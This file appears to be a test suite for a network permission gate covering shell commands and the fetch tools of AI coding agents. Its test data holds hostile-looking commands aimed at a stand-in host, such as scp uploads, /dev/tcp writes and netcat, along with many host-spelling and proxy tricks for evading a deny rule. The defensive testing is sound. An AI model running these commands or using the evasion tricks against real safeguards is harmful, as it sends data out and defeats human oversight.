import assert from "node:assert/strict";
import { execFileSync } from "node:child_process";
import { test } from "node:test";
import fc from "fast-check";
import { openCli } from "./support/cli.mjs";
import { PROJECT_CONFIG } from "./support/folders.mjs";
import { assertVerdicts, openGate } from "./support/gate.mjs";
import { openHooks } from "./support/hooks.mjs";

const withRules = (network, preset = "open") => ({ extends: preset, permission: { network } });
const fetchTool = (url) => ["fetch", { url }];

test("a deny holds however the host is spelt", () => {
  const gate = openGate(
    withRules({ "Evil.Example.": "deny", "*.corp.example": "deny", "192.0.2.1": "deny", "bücher.example": "deny" }),
  );
  assertVerdicts(gate, {
    deny: [
      "curl evil.example",
      "curl HTTPS://EVIL.example./x",
      "curl https://good.example:pw@evil.example:8443/",
      "curl https://%65vil.example/",
      "curl 'https://good.example\\@evil.example/'",
      "curl 'https://evil.example\\@good.example/'",
      "curl http:/evil.example",
      "curl https://ｅvil。example",
      "curl https://xn--bcher-kva.example",
      "curl --url evil.example",
      'u=evil; curl "https://$u.example/$page"',
      "curl -x evil.example:3128 good.example",
      "https_proxy=http://evil.example curl https://good.example",
      "curl --connect-to ::evil.example:443 https://good.example",
      "curl --resolve good.example:443:192.0.2.1 https://good.example",
      ...["3221225985", "0xc0.0.2.1", "0300.0.513", "[::ffff:192.0.2.1]", "[::FFFF:c000:201]:80"].map(
        (host) => `curl -g '${host}'`,
      ),
      "wget -qO- a.b.corp.example",
      "http POST evil.example a=b",
      "timeout 5 bash -c 'echo $(curl evil.example)'",
      "ssh me@evil.example ls",
      "ssh ssh://me@evil.example:2222",
      "ssh -J evil.example good.example",
      "ssh -o HostName=evil.example good.example",
      "scp a.txt me@Evil.Example:/tmp",
      "rsync -a src/ evil.example::x",
      "sftp evil.example:a.txt",
      "nc evil.example 80",
      "git clone '[evil.example:22]:app'",
      "git -c http.proxy=evil.example:80 clone https://good.example/app",
      "https_proxy=evil.example git clone https://good.example/app",
      "git clone -c url.https://evil.example/.insteadOf=https://good.example/ https://good.example/app",
      "git clone --bundle-uri=https://evil.example/b https://good.example/app",
      "npm i git@evil.example:team/app.git",
      "pip install -ihttps://evil.example/simple x",
      "npm_config_registry=https://evil.example npm i x",
      "curl 192.0.2.1..",
      "echo x > /dev/tcp/evil.example/80",
      "git clone git@evil.example:team/app.git",
      "git ls-remote git+ssh://evil.example/app",
      "pip install git+https://evil.example/app",
      "npm install --registry=https://evil.example x",
      fetchTool("https://user@EVIL.example./page"),
      fetchTool(" https:\\\\ev\til.example"),
      fetchTool("evil.example/page"),
      ["mcp__web__get", { request: { pageUrls: ["https://good.example", "https://evil.example"] } }],
      ["mcp", { tool: "web_get", args: '{"url": "https://evil.example"}' }],
    ],
    ask: [
      'curl "https://$host/"',
      "curl 'https://{evil,good}.example/'",
      "curl -K urls.txt",
      "curl --url @urls.txt",
      "git subtree add --prefix x git@evil.example:app main",
      'scp a.txt "$target"',
      "some-tool https://evil.example/x",
      `python3 -c 'urlopen("https://evil.example")'`,
    ],
    allow: [
      "curl https://good.example/evil.example",
      "curl https://evil.example@good.example/",
      "curl https://notevil.example https://evil.example.org corp.example",
      "curl -e https://evil.example good.example",
      "echo https://evil.example; grep https://evil.example a.txt",
      "git commit -m 'See https://evil.example'",
      "ssh good.example curl evil.example",
      fetchTool("https://good.example/?from=https://evil.example"),
      ["note", { text: "https://evil.example" }],
    ],
  });
});

test("a program that is given a denied host asks, whatever the program and the option", () => {
  const gate = openGate(
    withRules({ "evil.example": "deny", "*.local": "deny", "10.*": "deny", "@loopback": "deny", "*:22": "deny" }),
    { "Dockerfile.local": "", "run.sh": 'some-tool "https://$1/"' },
  );
  assertVerdicts(gate, {
    deny: [
      "kubectl --server https://evil.example get pods",
      "autossh -M 0 evil.example",
      "autossh -NM 20000:7 -p 2222 evil.example",
    ],
    ask: [
      "mosh me@Evil.Example.",
      'sh run.sh "$a"; some-tool "https://$a/"',
      "sshfs me@evil.example:/ mnt",
      "some-tool -hevil.example",
      "some-tool --servers=good.example,10.0.0.5:9092",
      "some-tool localhost:8080",
      "some-tool good.example:22",
      "dig @evil.example a",
      "docker pull evil.example/app:1",
      "DOCKER_HOST=ssh://evil.example docker ps",
      "export GH_HOST=evil.example; gh pr list",
      "DATABASE_URL=postgres://db.local/app npm test",
      "go install evil.example/app@latest",
      "openssl s_client -connect evil.example:443",
      "ssh -p 2222 -L 8080:evil.example:80 good.example",
      "GIT_SSH_COMMAND='ssh -J evil.example' git clone ssh://good.example:2222/app",
      "nc -x evil.example:1080 good.example 80",
      "socat - PROXY:good.example:evil.example:80",
      "python3 <<END\nimport socket\nsocket.create_connection(('evil.example', 80))\nEND",
    ],
    allow: [
      "some-tool good.example notevil.example docs/evil.example evil.example.txt",
      "some-tool --message 'Stop using evil.example'",
      "timeout 5 grep evil.example a.txt; bash -c 'echo evil.example'; touch evil.example",
      "docker build -f Dockerfile.local -t node:22 .",
      "npm version 10.1.2",
      'sh run.sh "$a"',
      "npm run dev -- --host localhost --bind 0.0.0.0",
      "python3 -c 'import threading; threading.local()'",
      "git clone git://good.example/app",
    ],
  });
});

test("a database client reaches the server in its options, its variables or its database's name", () => {
  const rules = withRules({ "db.example": "deny", "localhost:5432": "deny", "localhost:6379": "deny" });
  assertVerdicts(openGate(rules), {
    deny: [
      "psql -h db.example",
      "psql -h good.example,DB.example -l",
      "PGHOST=db.example pg_dump app",
      "psql -h good.example -d \"dbname=app host = 'db.example'\"",
      "psql postgres://me:pw@good.example:1,db.example:2/app",
      "psql 'postgres://good.example/app?host=db.example'",
      "psql 'host=good.example hostaddr=127.0.0.1'",
      "psql postgresql://[::1]/app",
      "pg_restore -h 127.0.0.1 -d app dump",
      "mysql --host=db.example -e 'select 1'",
      "MYSQL_HOST=db.example mysqldump app",
      "redis-cli ping",
      "redis-cli -u redis://db.example/0 ping",
    ],
    ask: [
      "psql -c '\\c app me db.example'",
      "psql -c '\\connect \"dbname=app host=db.example\"'",
      'psql "$DATABASE_URL"',
      "redis-cli -p 1 $OPTIONS ping",
      "mongosh db.example/app --eval 1",
    ],
    allow: [
      "psql app -c \"select 'db.example'\"",
      "psql -h /tmp -l",
      "psql -h localhost -p 5433 -l",
      "PGHOST=db.example psql -h good.example -l",
      "PGPORT=5433 psql postgres://localhost/app -l",
      "redis-cli -s redis.sock ping",
    ],
  });
  assertVerdicts(openGate(rules, {}, { variables: { PGHOST: "db.example" } }), { deny: ["psql -l"] });
});

test("a pattern can have a port, a range or a class", () => {
  const allowed = [
    "github.com:443",
    "10.*",
    "172.16.0.0/12",
    "[2001:DB8:0::1]:8080",
    "localhost:3000",
    "@loopback:5432",
    "docs.example/en/*",
  ];
  const gate = openGate(
    withRules({
      "*": "ask",
      "@loopback": "deny",
      ...Object.fromEntries(allowed.map((one) => [one, "allow"])),
      "*:22": "deny",
    }),
  );
  assertVerdicts(gate, {
    allow: [
      "https://github.com",
      "10.1.2.3",
      "172.20.0.1",
      "[2001:db8::1]:8080",
      "127.1:3000",
      "[::1]:3000",
      "127.0.0.9:5432",
    ]
      .map(fetchTool)
      .slice(0, 3)
      .concat(
        ["[2001:db8::1]:8080", "127.1:3000", "[::1]:3000", "127.0.0.9:5432"].map((host) => fetchTool(`http://${host}`)),
      ),
    ask: ["curl http://github.com", "curl 10.evil.example", "curl 172.32.0.1", "curl https://docs.example/en/x"],
    deny: [
      "ssh github.com",
      "curl --connect-to github.com:443::22 https://github.com",
      "rsync -e 'ssh -p 22' a github.com:",
      "curl localhost:3001",
      "curl app.localhost",
      "curl 0:80",
      "http :9000",
      "curl 127.0.0.2:3000",
    ],
  });
  assert.deepEqual(gate.warnings(), []);
});

test("random spellings of a host get the verdict of the plain one", () => {
  const gate = openGate(withRules({ "*": "ask", "good.example": "allow", "evil.example": "deny" }));
  const spelling = (host) =>
    fc
      .tuple(
        fc.mixedCase(fc.constantFrom("http://", "https://")),
        fc.constantFrom("", "me@", "good.example@", "evil.example:443@", "a@b@"),
        fc.mixedCase(fc.constant(host)),
        fc.constantFrom("", ".", ":81", ".:0443"),
        fc.constantFrom("", "/", "/@good.example", "?@evil.example", "#@other.example"),
      )
      .map((parts) => parts.join(""));
  for (const [host, verdict] of Object.entries({
    "good.example": "allow",
    "evil.example": "deny",
    "other.example": "ask",
  }))
    fc.assert(
      fc.property(
        spelling(host),
        (url) => gate.verdict(`curl '${url}'`) === verdict && gate.verdict(...fetchTool(url)) === verdict,
      ),
      { seed: 18, numRuns: 100 },
    );
});

test("git reaches the host of its remote, and ssh that of its alias", () => {
  const gate = openGate(withRules({ "evil.example": "deny", production: "deny" }), {
    "~/.ssh/config":
      "Host short other\r\n  HostName Evil.Example # old\r\n\r\nHost production\r\n  HostName 192.0.2.9\r\n",
    settings: "Host moved\nHostName evil.example",
    "~/.gitconfig": '[url "https://evil.example/"]\n  insteadOf = e:\n',
  });
  const git = (...args) =>
    execFileSync("git", args, { cwd: gate.cwd, env: { PATH: process.env.PATH, HOME: gate.home } });
  git("init", "-q");
  git("remote", "add", "origin", "https://good.example/app.git");
  git("remote", "set-url", "--push", "origin", "short:app.git");
  git("remote", "add", "upstream", "e:app.git");
  assertVerdicts(gate, {
    allow: ["git fetch", "git pull origin main", "git status", "git fetch ."],
    deny: [
      "git push",
      "git fetch upstream",
      "git fetch --all",
      "git remote update",
      "git -C .. clone e:app",
      "ssh other",
      "ssh -J short good.example",
      "ssh -F settings moved",
      "ssh production",
    ],
    ask: [
      'git remote add new "$url" && git fetch new',
      "git remote set-url origin https://evil.example/app && git fetch",
    ],
  });
});

test("without the sandbox, only the rules that a user has written bind, and they allow nothing by themselves", () => {
  const calls = [
    "curl https://a.example",
    "git clone https://a.example/x",
    'curl "$url"',
    fetchTool("https://a.example"),
  ];
  const tools = {
    bash: { "curl *": "allow", "git *": "allow" },
    fetch: "allow",
    path: { "*": "allow" },
    external_directory: "allow",
  };
  assertVerdicts(openGate({ extends: "standard", permission: { ...tools, path: { "@secrets": "allow" } } }), {
    allow: calls,
  });
  assertVerdicts(openGate({ permission: { "*": "deny", "n*": "deny", ...tools, read: "allow", write: "allow" } }), {
    allow: calls,
  });
  assertVerdicts(openGate(withRules({ "a.example": "allow" }, "standard")), { ask: calls });
  assertVerdicts(openGate({ permission: { ...tools, network: "deny" } }), { deny: calls });
});

test("a project that is not trusted can deny a host, and cannot allow one", () => {
  const project = { permission: { network: { "a.example": "allow", "b.example": "deny" } } };
  const gate = openGate(withRules({ "a.example": "deny" }), { [PROJECT_CONFIG]: project }, { trusted: false });
  assertVerdicts(gate, { deny: ["curl a.example", "curl b.example"], allow: ["curl c.example"] });
});

test("a yes covers the host's web ports, and the events, the log and the service name it", async () => {
  const gate = openGate(withRules({ "*": "ask", "evil.example": "deny" }));
  const remember = async ({ offers }) => ({ kind: "remember", offer: offers.find(({ span }) => span === "always") });
  assert.equal(await gate.review("curl https://A.example./x", undefined, remember), undefined);
  assertVerdicts(gate, {
    allow: ["wget -qO- http://a.example", fetchTool("https://a.example")],
    ask: ["curl a.example:8080", "curl b.a.example"],
  });
  await gate.review("curl evil.example");
  const decisions = gate.events
    .filter(({ result }) => result)
    .map(({ surface, value, resolution }) => [surface, value, resolution]);
  assert.deepEqual(decisions, [
    ["network", "a.example", "user_approved_always"],
    ["network", "evil.example", "policy_deny"],
  ]);
  const states = ["a.example", "https://EVIL.example/x", "b.example"].map(
    (host) => gate.gate.service.checkPermission("network", host).state,
  );
  assert.deepEqual(states, ["allow", "deny", "ask"]);
  const cli = openCli(undefined, {}, gate);
  assert.match(cli.run("approvals").stdout, /network "a.example"/);
  assert.match(cli.run("log").stdout, /curl evil.example \(network: evil.example\)/);
  assert.match(
    cli.run("check", "curl evil.example:81").stdout,
    /deny +connect to evil.example:81\n.*network "evil.example": deny/,
  );
});

test("the hooks bind the hosts that a call names, and leave an allowed fetch to the host", () => {
  const hooks = openHooks(withRules({ "*": "ask", "good.example": "allow", "evil.example": "deny" }));
  hooks.assertAnswers("claude", [
    ["deny", "WebFetch", { url: "https://evil.example/", prompt: "Sum it up" }],
    ["ask", "WebFetch", { url: "https://new.example/", prompt: "Sum it up" }],
    ["host", "WebFetch", { url: "https://good.example/", prompt: "Does it link to https://evil.example?" }],
    ["deny", "Bash", { command: "scp a evil.example:" }],
  ]);
  hooks.assertAnswers("codex", [["deny", "Bash", { command: "wget evil.example" }]]);
  hooks.assertAnswers("gemini", [
    ["deny", "web_fetch", { prompt: "Sum up https://good.example and https://evil.example." }],
  ]);
});

test("lint names the patterns that are no hosts", () => {
  const network = {
    "a.example/docs/*": "allow",
    "b.example, c.example": "deny",
    "d.example:https": "deny",
    "@registry": "allow",
    "x.e.example": "deny",
    "*.e.example": "allow",
    "@loopback:80": "ask",
    "10.0.0.0/8": "deny",
  };
  const { findings } = openCli(withRules(network)).json("lint");
  assert.deepEqual(
    findings.map(({ kind }) => kind),
    ["never-matches", "never-matches", "never-matches", "unknown-class", "never-wins"],
  );
  assert.match(findings[3].message, /@registries/);
});

test("a preset that is given as the config brings no rule of the user's", () => {
  assert.doesNotMatch(openCli().run("check", "--config", "standard", "curl a.example").stdout, /connect to/);
});
